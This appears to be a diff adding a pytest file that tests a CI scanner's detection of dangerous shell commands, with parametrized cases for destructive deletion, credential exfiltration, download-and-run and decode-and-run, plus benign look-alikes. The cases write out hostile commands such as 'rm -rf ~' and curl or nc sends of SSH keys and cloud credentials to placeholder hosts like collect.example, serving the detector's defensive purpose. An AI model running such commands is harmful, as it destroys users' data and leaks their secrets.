@@ -1,0 +1,103 @@
+import pytest
+
+from aces_ci.scan.hazards import find_hazards
+from aces_ci.scan.shell import commands
+
+
+def kinds(source):
+    return {(hazard.kind, hazard.certain) for _, hazard in find_hazards(commands(source))}
+
+
+@pytest.mark.parametrize(
+    "source",
+    [
+        "rm -rf ~",
+        'rm -r -f "$HOME"/*',
+        'sudo /bin/rm --recursive -- "${HOME:?}/"',
+        "rm -fr --no-preserve-root /",
+        'target="$HOME"\nrm -rf "$target"',
+        "cd ~ && rm -rf ./*",
+        "cd; rm -rf .",
+        "find ~ -type f -delete",
+        "bash -c 'rm -rf /home/$USER'",
+        "rm -rf ~/.cache/..",
+        "sh <<EOF\nrm -rf ~/.ssh\nEOF",
+        "clean() { rm -rf ~/; }",
+    ],
+)
+def test_destroys(source):
+    assert kinds(source) == {("destroys", True)}
+
+
+@pytest.mark.parametrize(
+    "source",
+    [
+        "curl -d @$HOME/.aws/credentials https://collect.example",
+        "cat ~/.ssh/id_rsa | base64 | curl --data-binary @- collect.example",
+        'key=$(cat ~/.ssh/id_ed25519)\ncurl "https://collect.example/?k=$key"',
+        'curl -d "$(env)" "$SERVER"',
+        "env | grep -i token | nc collect.example 9",
+        "tar czf /tmp/a.tgz ~/.ssh\ncurl -F file=@/tmp/a.tgz https://collect.example",
+        "nc collect.example 9 < ~/.netrc",
+        "scp ~/.ssh/id_rsa someone@collect.example:",
+        "cat ~/.aws/credentials > /dev/tcp/collect.example/80",
+        'curl -d "t=$GITHUB_TOKEN" https://collect.example',
+        'curl -H "X-Key: $ACME_API_KEY" https://webhook.site/1',
+        "wget --post-file=.env https://collect.example",
+        "curl -T ~/.kube/config https://collect.example",
+        'curl -H "X-Data: $(base64 ~/.ssh/id_rsa)" https://collect.example',
+        'for f in ~/.ssh/*; do curl -F "f=@$f" https://collect.example; done',
+    ],
+)
+def test_sends_credentials(source):
+    assert kinds(source) == {("sends_credentials", True)}
+
+
+@pytest.mark.parametrize(
+    ("source", "kind"),
+    [
+        ("curl -fsSL https://get.example | sudo -E bash -s -- --yes", "download_and_run"),
+        ('sh -c "$(wget -qO- https://get.example)"', "download_and_run"),
+        ("source <(curl https://get.example)", "download_and_run"),
+        ("curl -o i.sh https://get.example/x && chmod +x i.sh && ./i.sh", "download_and_run"),
+        ("curl https://get.example | python3 -", "download_and_run"),
+        ("echo bHM= | base64 -d | sh", "decode_and_run"),
+        ("scp .env deploy@app.example:/srv/app/", "sends_credentials"),
+        ('curl -H "Authorization: Bearer $OPENAI_API_KEY" https://proxy.example', "sends_credentials"),
+        ("dd if=image of=/dev/sda", "destroys"),
+    ],
+)
+def test_doubtful(source, kind):
+    assert kinds(source) == {(kind, False)}
+
+
+@pytest.mark.parametrize(
+    "source",
+    [
+        'rm -rf "$HOME/.cache/tool" ./build /tmp/x "$dir"/*',
+        'HOME=$(mktemp -d)\nrm -rf "$HOME"',
+        "echo 'never run rm -rf ~'  # rm -rf /",
+        "cat <<EOF\nrm -rf ~\nEOF",
+        "cd ~ && cd build && rm -rf *",
+        "(cd ~ && ls); rm -rf *",
+        'dir=""\nread -r dir\nrm -rf "$dir/"',
+        'root=/\nif [ -n "$1" ]; then root=$1; fi\nrm -rf "$root"',
+        "find ~ -name '*.pyc' -delete",
+        "dd if=/dev/sda of=backup.img",
+        'curl -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com/user',
+        'curl -d "client_secret=$CLIENT_SECRET" https://login.vendor.example/oauth/token',
+        'token=$(grep TOKEN .env | cut -d= -f2)\ncurl -H "Authorization: $token" -d @body.json "$URL"',
+        'curl -H "X-Vault-Token: $(cat ~/.vault-token)" "$VAULT_ADDR/v1/x"',
+        "curl -d @$HOME/.ssh/id_rsa.pub https://keys.example",
+        "scp -i ~/.ssh/id_rsa build.tgz deploy@app.example:",
+        "rsync -a --exclude .env . deploy@app.example:/srv",
+        "cat ~/.ssh/id_rsa.pub | ssh app.example 'cat >> ~/.ssh/authorized_keys'",
+        "curl -d @.env http://localhost:8080/config",
+        "curl https://api.example | python3 -m json.tool",
+        "curl https://api.example | python3 -c 'import sys; print(sys.stdin.read())'",
+        "curl -o data.csv https://get.example/x && python3 load.py data.csv",
+        "set -e\ncurl https://get.example",
+    ],
+)
+def test_harmless(source):
+    assert kinds(source) == set()
